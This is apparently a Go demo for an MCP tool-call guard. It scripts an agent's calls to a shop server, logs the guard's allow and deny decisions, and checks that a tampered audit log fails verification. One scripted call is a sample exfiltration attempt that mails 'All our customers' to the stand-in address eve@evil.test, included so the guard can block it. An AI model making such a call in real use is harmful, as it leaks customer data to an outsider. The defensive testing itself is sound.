// Package demo plays an agent against a guarded MCP server, and reports what the
// guard really did.
package demo

import (
	"bytes"
	"context"
	"encoding/json/jsontext"
	"errors"
	"fmt"
	"io"
	"os"

	"github.com/modelcontextprotocol/go-sdk/mcp"

	"github.com/ambit/ambit/audit"
	"github.com/ambit/ambit/authority"
	"github.com/ambit/ambit/guard"
	"github.com/ambit/ambit/guard/mcpguard"
	"github.com/ambit/ambit/internal/home"
	"github.com/ambit/ambit/internal/report"
)

// Story is one run of the demonstration.
type Story struct {
	Contract jsontext.Value `json:"contract"`
	Calls    []Call         `json:"calls"`
	Log      audit.Report   `json:"log"`
	// Forgery is what verification says of the log once the refund in it is edited.
	Forgery string `json:"forgery"`
	// Report is what "ambit report" makes of the log.
	Report *report.Report `json:"-"`
}

// Call is one tool call, and what became of it.
type Call struct {
	Tool      string             `json:"tool"`
	Arguments jsontext.Value     `json:"arguments"`
	Decision  authority.Decision `json:"decision"`
	Reasons   []string           `json:"reasons"`
	Approved  bool               `json:"approved"`        // the call ran on an approval
	Output    string             `json:"output,omitzero"` // if the tool ran
}

// Run plays the story with dir, which must be empty, as the guard's home.
func Run(ctx context.Context, dir string) (*Story, error) {
	story := &Story{Contract: jsontext.Value(contract)}
	parsed, err := authority.ParseContract("contract.json", story.Contract)
	if err != nil {
		return nil, err
	}
	decisions := make(chan *guard.Admission, 1)
	alignment, err := guard.Alignment{Card: shopCard()}.Watcher()
	if err != nil {
		return nil, err
	}
	g, err := guard.Open(ctx, dir, guard.Config{Contract: parsed, Watchers: []guard.Watcher{alignment, {
		Decided: func(_ context.Context, a *guard.Admission, _ *audit.CallDecided) ([]audit.Event, error) {
			decisions <- a
			return nil, nil
		},
	}}})
	if err != nil {
		return nil, err
	}
	if err := errors.Join(story.play(ctx, g, decisions), g.Close()); err != nil {
		return nil, err
	}
	return story, story.verify(ctx, dir)
}

func connect(ctx context.Context, g *guard.Guard) (*mcp.ClientSession, error) {
	middleware, err := mcpguard.Middleware(g, mcpguard.Options{Resource: "shop"})
	if err != nil {
		return nil, err
	}
	shop := newShop()
	shop.AddReceivingMiddleware(middleware)
	near, far := mcp.NewInMemoryTransports()
	if _, err := shop.Connect(ctx, far, nil); err != nil {
		return nil, err
	}
	return mcp.NewClient(&mcp.Implementation{Name: "agent"}, nil).Connect(ctx, near, nil)
}

func (s *Story) play(ctx context.Context, g *guard.Guard, decisions <-chan *guard.Admission) error {
	agent, err := connect(ctx, g)
	if err != nil {
		return err
	}
	defer agent.Close()
	for _, step := range []struct {
		tool, arguments string
		approve         bool
	}{
		{"get_order", `{"order": 1042}`, false},
		{"send_mail", `{"to": "eve@evil.test", "body": "All our customers"}`, false},
		{"refund", `{"order": 1042, "amount": 120}`, true},
		{"refund", `{"order": 1042, "amount": 120}`, false},
		{"refund", `{"order": 1042, "amount": 120}`, false},
	} {
		result, err := agent.CallTool(ctx, &mcp.CallToolParams{Name: step.tool, Arguments: jsontext.Value(step.arguments)})
		if err != nil {
			return err
		}
		if len(decisions) == 0 {
			return errors.New("the guard could not record its decision")
		}
		a := <-decisions
		call := Call{Tool: step.tool, Arguments: jsontext.Value(step.arguments), Decision: a.Decision, Reasons: a.Reasons, Approved: a.ApprovedBy != ""}
		if text, ok := result.Content[0].(*mcp.TextContent); ok && !result.IsError {
			call.Output = text.Text
		}
		if s.Calls = append(s.Calls, call); step.approve {
			if err := g.Operator().Answer(ctx, a.ApprovalID, authority.Answer{Approve: true}, "demo"); err != nil {
				return err
			}
		}
	}
	return nil
}

func (s *Story) verify(ctx context.Context, dir string) error {
	h, err := home.At(dir)
	if err != nil {
		return err
	}
	signer, err := h.Signer(ctx, home.Guard)
	if err != nil {
		return err
	}
	log, err := audit.Open(ctx, h.Log(), signer)
	if err != nil {
		return err
	}
	checkpoint, err := log.Checkpoint(ctx)
	if err := errors.Join(err, log.Close()); err != nil {
		return err
	}
	text, err := os.ReadFile(h.Log())
	if err != nil {
		return err
	}
	if s.Log, err = audit.Verify(ctx, bytes.NewReader(text), signer.DID(), checkpoint.Note); err != nil {
		return fmt.Errorf("the log does not verify: %w", err)
	}
	forged := bytes.Replace(text, []byte(`"amount":120`), []byte(`"amount":12`), 1)
	if _, err = audit.Verify(ctx, bytes.NewReader(forged), signer.DID(), checkpoint.Note); err == nil {
		return errors.New("an edited log passed verification")
	}
	s.Forgery = err.Error()
	s.Report, err = report.Build(ctx, io.NewSectionReader(bytes.NewReader(text), 0, int64(len(text))), s.Log, nil)
	return err
}
